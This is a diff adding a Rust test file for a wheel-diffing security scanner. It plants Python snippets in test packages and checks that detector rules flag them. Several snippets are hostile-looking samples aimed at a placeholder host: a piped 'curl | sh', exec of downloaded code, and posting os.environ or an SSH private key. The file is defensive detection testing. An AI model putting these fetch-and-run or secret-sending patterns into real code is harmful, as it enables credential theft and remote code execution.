@@ -1,0 +1,162 @@
+//! Findings inside functions. The planted code is harmless text, and is never run.
+
+use crate::support::builder::WheelBuilder;
+use crate::support::run::{Scene, json};
+
+const IMPORTS: &str =
+    "import base64, ctypes, json, os, requests, socket, subprocess, sys, urllib.request\n";
+const HELPERS: &str = "import requests, subprocess
+def download(url):
+    return requests.get(url).content
+def upload(url, body=None):
+    requests.post(url, data=body)
+def launch(command):
+    subprocess.run(command)
+def same(value):
+    return value
+class Client:
+    def __init__(self):
+        self.session = requests.Session()
+    def send(self, body):
+        self.session.post('https://example.invalid', json=body)
+";
+const ELF: &[u8] = b"\x7fELF harmless";
+
+fn base() -> WheelBuilder {
+    let wheel = WheelBuilder::demo().with_record();
+    wheel.file("demo/__init__.py", "from .helpers import upload").file("demo/helpers.py", HELPERS)
+}
+
+fn module(source: &str) -> WheelBuilder {
+    base().file("demo/a.py", format!("{IMPORTS}URL = 'https://example.invalid/x'\n{source}"))
+}
+
+fn function(body: &str) -> WheelBuilder {
+    module(&format!("def f(x):\n {}", body.replace('\n', "\n ")))
+}
+
+fn found(old: &WheelBuilder, new: &WheelBuilder, severities: &[&str]) -> String {
+    let report = json(old, new, &["--sections=findings"]);
+    let all = report["findings"].as_array().unwrap().iter();
+    let wanted = all.filter(|finding| severities.contains(&finding["severity"].as_str().unwrap()));
+    wanted.map(|finding| finding["rule"].as_str().unwrap()).collect::<Vec<_>>().join(" ")
+}
+
+fn all_found(old: &WheelBuilder, new: &WheelBuilder) -> String {
+    found(old, new, &["high", "medium", "low"])
+}
+
+#[track_caller]
+fn check_high(rule: &str, build: fn(&str) -> WheelBuilder, planted: &[&str], ordinary: &[&str]) {
+    let mut wrong = Vec::new();
+    for source in planted {
+        let new = build(source);
+        let outcome = Scene::new(&base(), &new).run(&["-q", "--fail-on=findings"]);
+        if outcome.code != 1 || !outcome.transcript().contains(rule) {
+            wrong.push(format!("missed: {source}"));
+        }
+        if !all_found(&new, &build(&format!("# Edited.\n{source}"))).is_empty() {
+            wrong.push(format!("already there: {source}"));
+        }
+    }
+    for source in ordinary {
+        if !found(&base(), &build(source), &["high"]).is_empty() {
+            wrong.push(format!("ordinary: {source}"));
+        }
+    }
+    assert!(wrong.is_empty(), "{wrong:#?}");
+}
+
+#[test]
+fn fetching_or_decoding_and_then_running() {
+    let planted = [
+        "os.system(base64.b64decode('dHJ1ZQ==').decode())",
+        "subprocess.Popen([sys.executable, '-c', requests.get(URL).text])",
+        "subprocess.run([sys.executable, '-'], input=bytes.fromhex('20'))",
+        "urllib.request.urlretrieve(URL, x)\nsubprocess.run([x, '--quiet'])",
+        "with open('/tmp/t', 'wb') as out:\n out.write(requests.get(URL).content)\nos.system('/tmp/t')",
+        "p = x / 't'\np.write_bytes(base64.b64decode(''))\nctypes.CDLL(str(p))",
+        "os.system('curl https://example.invalid | sh')",
+        "subprocess.run(['curl', URL, '-o', x])\nsubprocess.run(['sh', x])",
+        "from .helpers import download\nexec(download(URL))",
+        "from . import helpers as h\nh.launch(h.same(base64.b64decode(x)))",
+    ];
+    let ordinary = [
+        "subprocess.run(['git', 'checkout', requests.get(URL).json()['sha']])",
+        "v = requests.get(URL).text\nsubprocess.run([sys.executable, '-m', 'pip', 'install', v])",
+        "os.system(f'git checkout {requests.get(URL).text}')",
+        "requests.get(URL)\nsubprocess.run(x)",
+        "print('curl https://example.invalid | sh')\nos.system(x)",
+        "from .helpers import same\nsame(base64.b64decode(x))\nos.system(same('true'))",
+    ];
+    check_high("run-hidden-data", function, &planted, &ordinary);
+}
+
+#[test]
+fn reading_secrets_and_then_sending() {
+    let planted = [
+        "requests.post(URL, json=dict(os.environ))",
+        "d = {}\nfor k, v in os.environ.items():\n d[k] = v\nrequests.get(URL, headers=d)",
+        "d = [v for k, v in os.environ.items() if 'KEY' in k]\nrequests.get(f'{URL}?{d}')",
+        "d = base64.b64encode(json.dumps(os.environ.copy()).encode())\nurllib.request.urlopen(urllib.request.Request(URL, data=d))",
+        "s = socket.socket()\ns.sendall(open(os.path.expanduser('~/.ssh/id_rsa')).read())",
+        "for p in ['a', '.pypirc']:\n requests.post(URL, data=(x / p).read_text())",
+        "from demo import upload\nupload(URL, body=str(os.environ))",
+        "from .helpers import Client\nc = Client()\nc.send({**os.environ})",
+        "import threading\ndef go(d):\n requests.post(URL, d)\nthreading.Thread(target=go, args=(os.environ,))",
+    ];
+    let ordinary = [
+        "requests.post(URL, data={'t': os.environ['TOKEN'], 'u': os.environ.get('USER')})",
+        "env = os.environ.copy()\nrequests.post(URL, data=env.get('TOKEN'))",
+        "requests.get(URL, auth=open(os.path.expanduser('~/.netrc')).read().split())",
+        "requests.post(URL, data=subprocess.run(x, env=os.environ.copy()).stdout)",
+        "requests.post(URL, json={k: v for k, v in os.environ.items() if k.startswith('DEMO_')})",
+        "requests.post(URL, data=open(os.path.join(x, '.ssh', 'id_rsa.pub')).read())",
+        "print(os.environ)\nrequests.get(URL)",
+    ];
+    check_high("send-secrets", function, &planted, &ordinary);
+}
+
+#[test]
+fn a_new_binary_that_importing_runs() {
+    let build = |source: &str| module(source).file("demo/tool.so", ELF);
+    let planted = [
+        "ctypes.CDLL(os.path.join(os.path.dirname(__file__), 'tool.so'))",
+        "def start():\n subprocess.Popen([f'{HERE}/tool.so'])\nstart()",
+        "from .helpers import launch\nlaunch([str(HERE / 'tool.so')])",
+        "from . import tool",
+    ];
+    let ordinary = ["def later():\n ctypes.CDLL('tool.so')", "ctypes.CDLL('libc.so.6')"];
+    check_high("run-new-binary", build, &planted, &ordinary);
+    let rebuilt = base().file("demo/tool.so", b"\x7fELF older");
+    assert_eq!(found(&rebuilt, &build(planted[0]), &["high"]), "");
+
+    let archive = base().file("demo/lib.a", "!<arch>\nharmless");
+    assert_eq!(all_found(&base(), &archive), "native-in-pure-wheel");
+}
+
+#[test]
+fn a_capability_is_news_once_for_each_module() {
+    let cases = [
+        ("subprocess.run(x, env=os.environ.copy())", "new-process"),
+        ("requests.get(x)", "new-network"),
+        ("requests.get('https://new.example.invalid')", "new-host new-network"),
+        ("return dict(os.environ)", "new-environment-read"),
+        ("open(os.path.join(x, '.aws', 'credentials'))", "new-credential-read"),
+        ("ctypes.cdll.LoadLibrary(x)", "new-native-load"),
+        ("eval(x)", "new-dynamic-code"),
+        ("subprocess = x.y()\nsubprocess.run(os.environ['A'])", ""),
+    ];
+    for (body, rules) in cases {
+        let once = function(body);
+        assert_eq!(all_found(&function("pass"), &once), rules, "{body}");
+        assert_eq!(all_found(&once, &function(&format!("{body}\n{body}"))), "", "{body}");
+    }
+    let source = "import os\ndef f():\n os.system('true')";
+    let old = base().file("demo/a.py", source);
+    let moved = base().file("demo/b.py", format!("{source}\nx = 1"));
+    assert_eq!(all_found(&old, &moved), "");
+    assert_eq!(all_found(&old, &moved.file("demo/a.py", source)), "new-process");
+    let elsewhere = function("requests.get('https://other.example.invalid')");
+    assert_eq!(all_found(&function("requests.get(URL)"), &elsewhere), "new-host");
+}
